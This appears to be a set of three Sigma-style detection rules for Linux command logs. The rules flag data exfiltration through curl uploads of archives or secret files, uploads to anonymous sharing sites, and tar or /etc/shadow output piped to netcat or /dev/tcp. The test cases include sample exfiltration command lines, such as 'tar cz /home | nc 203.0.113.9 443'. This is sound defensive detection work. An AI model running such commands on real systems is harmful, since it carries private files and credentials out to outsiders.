title: Archive or secret uploaded by a command
id: 7626a9f1-6f01-4226-8842-89616f3d3d15
description: One request carries the file out.
author: Lymer
tags: [attack.exfiltration, attack.t1048]
logsource: {product: linux, category: command_text}
detection:
  upload:
    ImageRole: downloader
    CommandLine|re: ' (-T |--upload-file |--post-file[= ]|(-F|--form) \S*=@|(-d|--data|--data-binary) @)'
  loot:
    CommandLine|re: '[@ =][^ :]*(\.(tar|tgz|gz|zip|7z|sql|pem|kdbx)\b|/etc/passwd|/etc/shadow|\.ssh/)'
  condition: upload and loot
falsepositives:
  - Publishing a build, or a backup.
level: medium
cases:
  match:
    - log: 'Mar  2 09:14:07 web sudo: ana : USER=root ; COMMAND=/usr/bin/curl -F f=@/tmp/a.tgz https://example.net/u'
  ignore:
    - log: 'Mar  2 09:14:07 web sudo: ana : USER=root ; COMMAND=/usr/bin/curl -d @query.json https://example.net/api'
---
title: File sent to an anonymous sharing site
id: 1651658b-e125-41ba-89ac-ade2d8195da3
description: These sites need no account, and keep no record of who collects the file.
author: Lymer
tags: [attack.exfiltration, attack.t1567]
logsource: {product: linux, category: command_text}
detection:
  selection:
    ImageRole: downloader
    CommandLine|contains: ['transfer.sh', 'file.io', '0x0.st', 'temp.sh', 'bashupload.com', 'gofile.io', 'catbox.moe', 'oshi.at']
    CommandLine|re: ' (-T|--upload-file|--post-file|-F|--form)\b'
  condition: selection
level: high
cases:
  match:
    - log: 'Mar  2 09:14:07 web sudo: ana : USER=root ; COMMAND=/usr/bin/curl -T a.tgz https://temp.sh/a.tgz'
  ignore:
    - log: 'Mar  2 09:14:07 web sudo: ana : USER=root ; COMMAND=/usr/bin/curl -T a.tgz https://backup.example/a.tgz'
---
title: Files piped to a raw network connection
id: de83420a-931e-44f3-a012-57faea430890
description: Netcat or the shell's own socket carries data out with no protocol that a proxy would log.
author: Lymer
tags: [attack.exfiltration, attack.t1048.003]
logsource: {product: linux, category: command_text}
detection:
  selection:
    - CommandLine|contains: ['nc ', 'ncat ', 'socat ', '/dev/tcp/']
      CommandLine|re: '\b(tar -?[a-z]*c|mysqldump |pg_dump |cat /etc/(passwd|shadow))[^;&]*(\| *(nc|ncat|socat) |> */dev/tcp/)'
  condition: selection
falsepositives:
  - A quick copy between two of one's own hosts.
level: high
cases:
  match:
    - log: 'Mar  2 09:14:07 web sudo: ana : USER=root ; COMMAND=/bin/sh -c tar cz /home | nc 203.0.113.9 443'
  ignore:
    - log: 'Mar  2 09:14:07 web sudo: ana : USER=root ; COMMAND=/bin/sh -c echo stats | nc cache 11211'
